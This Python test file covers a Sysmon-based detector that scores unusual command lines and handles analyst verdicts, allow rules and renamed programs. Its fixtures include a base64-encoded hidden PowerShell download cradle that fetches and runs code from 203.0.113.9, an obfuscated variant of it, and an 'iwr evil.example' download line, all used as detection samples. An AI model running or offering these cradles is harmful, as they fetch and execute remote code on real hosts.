"""Commands, from Sysmon's records to scores, verdicts, allow rules and pages. The lines are only text."""

import base64
import csv
import random

import pytest

from decades.store.maintenance import retention
from decades.workflow import publishing
from decades.workflow.training import first_model
from tests.support import claims, pages
from tests.support.site import Site, cli, connect_as
from tests.support.sysmon import DESKS, SYSTEM32, USUAL, drop, row_of, start, trained

SCRIPT = "powershell.exe -NoLogo -File D:\\Reports\\quarterly-export.ps1 -Region emea"
CRADLE = "IEX (New-Object Net.WebClient).DownloadString('http://203.0.113.9/stage')"
ATTACK = f"powershell.exe -nop -w hidden -enc {base64.b64encode(CRADLE.encode('utf-16-le')).decode()}"


def without_rules(site):
    """The model must find these by itself. test_matches.py has the rules."""
    site.configure(review={"budget": 100}, sigma={"starter": False})
    return site


@pytest.fixture(scope="module")
def template(tmp_path_factory, new_database, migrated):
    return trained(without_rules(Site(tmp_path_factory.mktemp("commands"), new_database(migrated)))).database


@pytest.fixture
def site(home, new_database, template):
    return without_rules(Site(home, new_database(template)))


def run(site, number, *extra, verdict=None):
    """Run and learn a day. Return the score and the review row of user1's PowerShell, which gets the verdict."""
    drop(site, number, *extra)
    site.run(number)
    row = row_of(site, number)
    if verdict:
        site.sql("UPDATE review SET verdict = %(verdict)s WHERE id = %(id)s", verdict=verdict, id=row.id)
    site.finish(number)
    return row


def test_a_new_command_of_an_everyday_program_is_told_and_only_analysts_read_it(site):
    row = run(site, 6, *(start(f"{USUAL} {n}") for n in range(100, 105)), start(ATTACK))
    assert (row.rank, row.severity) == (1, "high")
    assert row.title == "user1@corp ran c:\\windows\\system32\\powershell.exe with an unusual command line on ws1"
    assert row.explanation.startswith("At 09:41 it ran a command that no host had run in the 5 days before. To the")
    assert "encoded text, a URL, an IP address" in row.explanation
    assert site.value("SELECT count(*) FROM review WHERE evidence -> 'signals' ? 'command'") == 1
    assert claims.check_all(site)["command"] == 2

    for address in (f"/rows/{row.id}", f"/days/{site.day(6)}/incidents/{row.number}"):
        assert "downloadstring(http://203.0.113.9/stage)" in pages.client(site, "ann").get(address).text
        shown = pages.client(site, "viewer").get(address).text
        assert row.explanation in shown and "downloadstring" not in shown.lower() and "-nop" not in shown
    assert f'value="{ATTACK}"' in pages.client(site, "ann").get(f"/rows/{row.id}").text
    assert "user1@corp" in cli("search", "downloadstring").output
    assert b"downloadstring" not in bytes(site.value("SELECT data FROM models ORDER BY id DESC"))
    _, reporter = connect_as(site, "decades_reporter")
    with pytest.raises(Exception, match="permission denied"):
        reporter.execute("TABLE row_commands")


def test_a_malicious_command_does_not_condemn_its_interpreter(site):
    run(site, 6, start(ATTACK), verdict="malicious")
    assert not site.sql("TABLE learned_against_verdict")
    assert run(site, 7).carried is None and site.value("SELECT count(*) FROM not_to_learn") == 1
    assert run(site, 8, start(SCRIPT), verdict="benign").carried is None
    disguised = start(ATTACK.replace("powershell.exe -nop", "PoWer^Shell.exe -N^oP"))
    assert run(site, 9, disguised, verdict="benign").carried == "malicious"
    assert run(site, 10, start(ATTACK)).carried == "benign"


def test_a_verdict_keeps_to_its_command_on_an_unlisted_row_and_after_retention(site):
    site.configure(review={"budget": 1})
    drop(site, 6, start(SCRIPT), start(ATTACK, 2))
    site.run(6)
    statement = (
        "SELECT add_to_review(day, key) FROM tuples WHERE day = %(day)s AND entities[1] = 'ws1' AND entities[3] ~ 'pow'"
    )
    site.sql("UPDATE review SET verdict = 'malicious' WHERE id = %(id)s", id=site.value(statement, day=site.day(6)))
    site.finish(6)
    with site.store.transaction() as db:
        retention.drop_day(db, site.day(6))
    assert run(site, 7).carried is None
    assert run(site, 8, start(SCRIPT)).carried == "malicious"


def test_a_new_program_is_condemned_as_a_whole(site):
    drop(site, 6, start("implant.exe --beacon first"))
    site.run(6)
    site.sql("UPDATE review SET verdict = 'malicious' WHERE process LIKE '%%implant.exe'")
    site.finish(6)
    drop(site, 7, start("implant.exe --other words"))
    site.run(7)
    assert row_of(site, 7, "implant.exe").carried == "malicious"


def test_a_benign_script_does_not_clear_its_interpreter(site):
    assert run(site, 6, start(SCRIPT), verdict="benign").score > 5
    assert run(site, 7, start(SCRIPT)).carried == "benign"
    assert run(site, 8, start(SCRIPT), start(SCRIPT.replace("quarterly", "other"))).id
    attacked = run(site, 9, start(SCRIPT), start(ATTACK))
    assert attacked.rank == 1 and attacked.evidence["command"]["others"] == 0


def test_an_allow_rule_takes_only_its_command_out_of_the_score(site):
    by_a_task = [start(SCRIPT, desk, ParentImage=SYSTEM32 + "svchost.exe") for desk in (1, 2)]
    drop(site, 6, *by_a_task, start(ATTACK, 2), start(SCRIPT.replace("emea", "apac"), 3))
    site.run(6)
    assert row_of(site, 6).score > 5
    patterns = "command_line=*quarterly-export.ps1*", "parent=*\\svchost.exe"
    rule = cli("review", "allow", *patterns, "--reason", "reports", "--until", "2100-01-01")
    assert rule.exit_code == 0, rule.output
    site.step(publishing.publish, 6)
    assert "command" not in row_of(site, 6).evidence and row_of(site, 6, host="ws2").rank == 1
    assert "command" in row_of(site, 6, host="ws3").evidence


def test_a_renamed_program_is_known_by_its_original_name_or_its_hash(site):
    copy = "update.exe -verify C:\\Certs\\own.cer"
    by_hash = start(copy, 2, Hashes=start("certutil.exe")["Hashes"])
    drop(site, 6, start(copy, OriginalFileName="CertUtil.exe"), by_hash, start("other.exe -verify", 3))
    site.run(6)
    assert "The program is CertUtil.exe under another name." in row_of(site, 6, "update.exe").explanation
    assert "knows the program's file under another name" in row_of(site, 6, "update.exe", "ws2").explanation
    assert "another name" not in row_of(site, 6, "other.exe", "ws3").explanation
    assert claims.check_all(site)["renamed"]


def test_a_command_on_every_host_is_told_once_and_hides_no_other(site):
    everywhere = (start(f"{SCRIPT} -Log ws{desk}-{'xyzw'[desk % 4] * 5}{desk:x}q.log", desk) for desk in range(DESKS))
    row = run(site, 6, *everywhere, start(ATTACK))
    titles = [title for [title] in site.sql("SELECT title FROM incidents WHERE severity <> 'low' ORDER BY number")]
    assert titles == [row.title, "11 hosts ran the same new command of c:\\windows\\system32\\powershell.exe"]
    assert claims.check_all(site)["shared_command"]


def test_a_louder_shared_command_does_not_take_an_attack_into_its_incident_or_its_verdict(site):
    milder = start("powershell.exe iwr http://evil.example/a -OutFile b.exe")
    row = run(site, 6, *(start(ATTACK, desk) for desk in range(DESKS)), milder, verdict="malicious")
    assert "with an unusual command line on ws1" in row.title and "encoded" not in row.explanation
    assert run(site, 7, start(ATTACK)).carried is None
    assert run(site, 8, milder).carried == "malicious"


def test_more_hosts_neither_fold_a_command_nor_make_it_usual(site):
    def scripts(hosts):
        chance = random.Random(0)
        names = ("".join(chance.choices("ghijklmnopq", k=8)) for _ in range(hosts))
        return [start(f"powershell.exe -File C:\\Scripts\\{name}.ps1", desk) for desk, name in enumerate(names)]

    drop(site, 6, *scripts(2))
    site.run(6)
    on_two = row_of(site, 6).evidence["signals"]["command"]
    drop(site, 6, *scripts(9), *(start(ATTACK.replace("powershell", "certutil"), desk) for desk in range(9)))
    site.finish(6)
    assert row_of(site, 6).evidence["signals"]["command"] >= on_two
    run(site, 7, start(ATTACK.replace("powershell", "certutil"), 11))
    assert row_of(site, 7, "certutil.exe", "ws11").score > 10


def test_a_benign_verdict_holds_only_under_the_parents_that_it_was_given_for(site):
    run(site, 6, start(SCRIPT), verdict="benign")
    assert run(site, 7, start(SCRIPT, ParentImage="C:\\Office\\winword.exe")).rank == 1


def test_a_verdict_covers_a_late_command_only_once_it_is_given_anew(site):
    drop(site, 6, start(SCRIPT))
    site.run(6)
    mark = "UPDATE review SET verdict = %(verdict)s WHERE id = %(id)s"
    site.sql(mark, verdict="benign", id=row_of(site, 6).id)
    drop(site, 6, start(SCRIPT), start(ATTACK))
    site.finish(6)
    assert run(site, 7, start(ATTACK)).rank == 1
    site.sql(mark, verdict="malicious", id=row_of(site, 6).id)
    assert run(site, 8, start(ATTACK)).carried == "malicious"


def test_a_deployment_tools_new_command_is_lowered_but_not_an_attack_beside_it(home, new_database, migrated):
    def job(script):
        line = f"powershell.exe -enc {base64.b64encode(script.encode('utf-16-le')).decode()}"
        by_the_agent = {"ParentImage": "C:\\Agent\\agent.exe", "User": "NT AUTHORITY\\SYSTEM"}
        return [start(line, desk, **by_the_agent) for desk in range(DESKS)]

    site = Site(home, new_database(migrated))
    site.configure(review={"budget": 100})
    for number, script in enumerate(["Get-Date", "Get-Service spooler", "Clear-DnsClientCache", "gpupdate /force"], 1):
        drop(site, number, *job(script))
    site.ingest()
    first_model.train(site.store, site.settings, site.day(1), site.day(4))
    drop(site, 5, *job("Invoke-WebRequest https://files/app.msi -OutFile $env:TEMP\\app.msi"), start(ATTACK))
    site.run(5)
    attack, deployed, *_ = site.rows(5)
    assert attack.account == "user1@corp" and "rollout" not in attack.evidence["signals"]
    assert "its parent has rolled out new commands before" in deployed.explanation


def test_an_unmarked_attack_is_still_odd_on_its_second_day(site):
    run(site, 6, start(ATTACK))
    again = run(site, 7, start(ATTACK))
    assert again.rank == 1 and "that had run on 1 of the 6 days before" in again.explanation


def test_a_model_without_commands_learns_them_without_a_flood(home, new_database, migrated):
    site = trained(Site(home, new_database(migrated)), with_lines=False)
    for number in (6, 7, 8):
        run(site, number)
    assert not site.sql("SELECT FROM review WHERE evidence -> 'signals' ? 'command'")
    assert not site.sql("SELECT FROM incidents WHERE severity <> 'low'")
    row = run(site, 9, start(ATTACK))
    assert row.rank == 1 and "no host had run in the 3 days before" in row.explanation


def test_evaluate_scores_commands_too(site, tmp_path):
    for number in range(1, 7):
        drop(site, number, *([start(ATTACK)] if number == 6 else []))
    result = cli("evaluate", site.inbox, "--train-days", 5, "--test-days", 1, "--scores", tmp_path / "scores.csv")
    assert result.exit_code == 0, result.output
    first = {
        (row["user"], row["process"]) for row in csv.DictReader((tmp_path / "scores.csv").open()) if row["rank"] == "1"
    }
    assert first == {("user1@corp", "c:\\windows\\system32\\powershell.exe")}
